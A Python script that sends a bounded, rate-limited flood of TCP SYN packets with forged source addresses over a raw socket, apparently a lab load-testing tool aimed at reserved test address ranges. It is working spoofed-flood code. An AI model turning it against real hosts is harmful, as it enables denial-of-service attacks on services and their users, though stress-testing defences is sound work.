# SPDX-License-Identifier: GPL-2.0-only OR BSD-2-Clause
"""A bounded flood of SYNs from forged addresses: flood.py VERSION INTERFACE MAC [PER_SECOND]."""
import random
import signal
import socket
import sys
import time

MOST_PACKETS, PER_SECOND = 1_000_000, 10_000
FORGED = {4: "100.64.0.0/10", 6: "2001:db8:f::/48"}


def checksum(data):
    return (-int.from_bytes(data, "big") % 0xffff).to_bytes(2, "big")


def syn(version, link, rng):
    """To port 80 of the VIP."""
    tcp = rng.randbytes(2) + b"\0\x50" + rng.randbytes(4) + bytes.fromhex("00000000 5002 ffff")
    if version == 4:
        addresses = b"\x64\x40" + rng.randbytes(2) + socket.inet_aton("198.18.0.1")
        start = bytes.fromhex("4500 0028 0000 4000 4006")
        network = b"\x08\x00" + start + checksum(start + addresses) + addresses
    else:
        addresses = (bytes.fromhex("20010db8000f") + rng.randbytes(10)
                     + socket.inet_pton(socket.AF_INET6, "2001:db8::1"))
        network = bytes.fromhex("86dd 60000000 0014 0640") + addresses
    return link + network + tcp + checksum(addresses + b"\0\x06\0\x14" + tcp) + bytes(2)


def main(version, interface, mac, per_second=PER_SECOND):
    """On SIGTERM it prints how many it has sent."""
    rng, start, sent = random.Random(1), time.monotonic(), 0
    signal.signal(signal.SIGTERM, lambda *_: sys.exit(print(sent)))
    link = bytes.fromhex(mac.replace(":", "") + "020000000001")
    with socket.socket(socket.AF_PACKET, socket.SOCK_RAW, 0) as sock:
        for sent in range(MOST_PACKETS):
            sock.sendto(syn(int(version), link, rng), (interface, 0))
            if sent % 100 == 0:
                time.sleep(max(0, start + sent / int(per_second) - time.monotonic()))


if __name__ == "__main__":
    main(*sys.argv[1:])
